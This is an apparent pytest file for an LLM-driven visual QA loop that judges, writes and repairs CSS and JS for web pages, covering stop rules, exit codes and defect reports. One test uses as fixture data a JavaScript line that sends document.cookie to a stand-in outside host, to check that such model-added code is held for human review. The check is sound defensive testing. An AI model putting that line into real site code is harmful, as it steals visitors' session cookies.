import pytest

from experiments.qa.results import Iteration, exit_code, run_status
from experiments.sharing.summary import details
from tests.experiments.qa.fakes import Run, code, defect, seen
from tests.support.provider import verdict
from visionqa.engine.errors import BrowserError, Cancelled
from visionqa.engine.findings import Note
from visionqa.engine.llm import BudgetSpent, ModelError, ModelUnusable
from visionqa.engine.trial import Code

PASS = verdict()
REPAIR = Code(css="a{color:#fff}")


def rounds(*selectors):
    """A script in which each iteration has the given defects and each repair is new code."""
    replies = [reply for n in range(len(selectors)) for reply in (code(f"b{n}{{}}"), PASS)][1:]
    return [seen(*map(defect, each)) for each in selectors], replies


def test_a_preview_is_judged_but_never_repaired():
    run = Run([seen(defect())], [PASS], css="", url="https://shop.example/?b", repairs=[REPAIR])
    assert (run.ending, run.treatments[0].url) == (("CRITICAL_DEFECT", "no_fix"), "https://shop.example/?b")


def test_a_measured_repair_needs_no_model_and_does_not_excuse_the_submitted_code():
    run = Run([seen(defect(), goal_confirmed=True), seen(goal_confirmed=True)], repairs=[REPAIR])
    assert run.ending == ("PASS", "passed")
    assert run.steps == [(1, "inspecting"), (1, "diagnosing"), (2, "repairing"), (2, "inspecting")]
    assert run.saved == run.outcome.iterations
    result = run.outcome.result("B")
    assert (result["submitted_status"], result["css"], result["repaired"]) == ("CRITICAL_DEFECT", REPAIR.css, True)
    assert "repaired code passed" in result["message"]
    assert exit_code([run.outcome]) == 1


def test_a_measured_repair_comes_before_the_fixer():
    run = Run([seen(defect()), seen()], [PASS, PASS], repairs=[REPAIR])
    assert [prompt.purpose for prompt in run.prompts] == ["judge", "judge"]
    assert run.outcome.best.author == "measurement"


def test_a_repairs_note_holds_up_a_pass_even_in_a_resumed_loop(monkeypatch):
    monkeypatch.setattr(Run, "notes", [Note(kind="server", description="It may refuse the form")])
    whole = Run([seen(defect()), seen(goal_confirmed=True)], repairs=[REPAIR]).outcome
    assert (whole.status, whole.best.review) == ("NEEDS_REVIEW", Run.notes)
    assert Run([seen(goal_confirmed=True)], saved=whole.iterations[:1]).outcome == whole


def test_defects_with_one_cause_keep_their_own_fixes():
    cause = {"file": "css", "line": 3, "text": "overflow: hidden"}
    defects = [defect(".a", cause=cause, suggested_fix="Mend a"), defect(".c", cause=cause, suggested_fix="Mend c")]
    assert list(details(Run([seen(*defects)]).outcome))[:5] == [
        "text-unreadable (375x812): .a: Measured",
        "  Fix: Mend a",
        "text-unreadable (375x812): .c: Measured",
        "  Fix: Mend c",
        "  Cause of these 2: `overflow: hidden` at line 3 of the CSS",
    ]


def test_defects_with_one_cause_are_told_together():
    cause = {"file": "css", "line": 3, "text": "overflow: hidden"}
    defects = [
        defect(".a", cause=cause, suggested_fix="Mend"),
        defect(".b"),
        defect(".c", cause=cause, suggested_fix="Mend"),
    ]
    assert list(details(Run([seen(*defects)]).outcome))[:5] == [
        "text-unreadable (375x812): .a: Measured",
        "text-unreadable (375x812): .c: Measured",
        "  Cause of these 2: `overflow: hidden` at line 3 of the CSS",
        "  Fix: Mend",
        "text-unreadable (375x812): .b: Measured",
    ]


def test_the_fixer_is_told_the_cause_and_the_candidates_that_failed():
    blamed = defect(cause={"file": "css", "line": 3, "text": "overflow:\n hidden"})
    failed = ["in `.card`, remove `overflow: hidden`: it adds a defect: The text spills"]
    run = Run([seen(blamed), seen()], [PASS, code("b{}"), PASS], failed=failed)
    assert "Cause: `overflow: hidden` at line 3 of the CSS." in run.prompts[1].text
    assert f"- {failed[0]}" in run.prompts[1].text


def test_what_a_partial_repair_leaves_goes_to_the_fixer_without_another_search():
    inspections = [seen(defect(), defect(".other")), seen(defect()), seen()]
    run = Run(inspections, [PASS, PASS, code("b{}"), PASS], repairs=[REPAIR, Code(css="c{}")], failed=["No use"])
    assert [iteration.author for iteration in run.outcome.iterations] == ["user", "measurement", "fixer"]
    assert "- No use" in run.prompts[2].text


def test_the_model_writes_missing_code_and_broken_code_skips_the_judge():
    thrown = defect(type="technical-error", suggested_fix="Guard it")
    run = Run([seen(thrown, broken=True), seen()], [code("a{}"), code("```css\nb{}\n```"), PASS], css="")
    assert [prompt.purpose for prompt in run.prompts] == ["writer", "fixer", "judge"]
    assert all(part in run.prompts[1].text for part in ("Make it orange", "a{}", "Guard it", "button.buy"))
    assert run.treatments[1].code == Code(css="b{}")
    assert (run.outcome.submitted_status, exit_code([run.outcome])) == (None, 0)


def test_a_repair_that_drops_the_goal_is_not_the_best():
    run = Run([seen(defect()), seen()], [PASS, code("b{}"), verdict("GOAL_NOT_MET")], max_iterations=2)
    assert run.ending == ("CRITICAL_DEFECT", "max_iterations")
    assert run.outcome.best.number == 1


def test_an_address_that_the_model_added_needs_a_person():
    written = {"css": "", "js": "fetch('https://elsewhere.example/' + document.cookie)"}
    run = Run([seen()], [written, PASS], css="")
    assert run.ending == ("NEEDS_REVIEW", "needs_review")
    assert "elsewhere.example" in run.outcome.best.review[0].description


@pytest.mark.parametrize(
    ("defects", "reason", "best"),
    [
        (["abcde", "abcd", "abc", "ab", "a"], "max_iterations", 5),
        (["ab", "ba"], "repeated", 1),
        (["a", "bc", "a"], "repeated", 1),
        (["abc", "ab", "cd"], "no_progress", 2),
        (["a", "bc", "d", ""], "passed", 4),
    ],
)
def test_stop_rules(defects, reason, best):
    outcome = Run(*rounds(*defects)).outcome
    assert (outcome.stop.reason, outcome.best.number) == (reason, best)


def test_code_that_comes_back_is_not_checked_again():
    assert Run([seen(defect())], [PASS, code(" a{}\n")]).ending == ("CRITICAL_DEFECT", "repeated")


def test_a_reworded_defect_is_the_same_defect():
    first, second = (verdict("CRITICAL_DEFECT", [{"selector": ".buy", "description": words}]) for words in "ab")
    assert Run([seen(), seen()], [first, code("b{}"), second]).ending == ("CRITICAL_DEFECT", "repeated")


def test_no_fix():
    assert Run([seen(defect())], repairs=[REPAIR], fix=False).ending == ("CRITICAL_DEFECT", "no_fix")
    assert Run([seen(defect())]).ending == ("CRITICAL_DEFECT", "no_fix")


def test_no_code_and_no_model_is_an_error():
    run = Run([], css="")
    assert (run.ending, exit_code([run.outcome])) == (("ERROR", "error"), 3)
    assert run.outcome.result("B")["defects"] == []


@pytest.mark.parametrize(
    ("failure", "reason"),
    [
        (ModelError("x"), "error"),
        (ModelUnusable("x"), "error"),
        (BudgetSpent("x"), "budget"),
        (Cancelled(), "cancelled"),
    ],
)
def test_a_judge_that_does_not_answer_never_passes_and_hides_no_defect(failure, reason):
    run = Run([seen(goal_confirmed=True)], [failure])
    assert run.ending == ("ERROR", reason)
    assert run.outcome.stop.ends_run == isinstance(failure, ModelUnusable)
    assert Run([seen(defect())], [failure]).ending == ("CRITICAL_DEFECT", reason)
    assert Run([seen(defect())], [PASS, failure]).ending == ("CRITICAL_DEFECT", reason)


def test_an_iteration_that_could_not_be_checked_is_not_the_best():
    run = Run([seen(defect()), BrowserError("The page is gone")], [PASS, code("b{}")])
    assert run.ending == ("CRITICAL_DEFECT", "error")
    assert run.outcome.stop.message == "The page is gone"


def test_cancel_is_seen_between_steps():
    assert Run([seen(defect())], repairs=[REPAIR], cancel_at=1).ending == ("CRITICAL_DEFECT", "cancelled")


@pytest.mark.parametrize("done", [1, 2, 3])
def test_a_resumed_loop_ends_as_the_first_would_have(done):
    inspections, replies = rounds("abc", "ab", "cd")
    whole = Run(inspections, replies).outcome
    saved = [Iteration.model_validate_json(iteration.model_dump_json()) for iteration in whole.iterations[:done]]
    assert Run(inspections[done:], replies[2 * done - 1 :], saved=saved).outcome == whole


def test_exit_codes():
    passed, unsure = Run([seen(goal_confirmed=True)]).outcome, Run([seen()]).outcome
    failed, error = Run([seen(defect())]).outcome, Run([BrowserError("x")]).outcome
    assert (exit_code([passed, unsure]), exit_code([passed, unsure], strict=True)) == (0, 1)
    assert (exit_code([passed, error]), exit_code([error, failed])) == (3, 1)
    assert (run_status([passed, unsure]), run_status([error, failed])) == ("NEEDS_REVIEW", "CRITICAL_DEFECT")
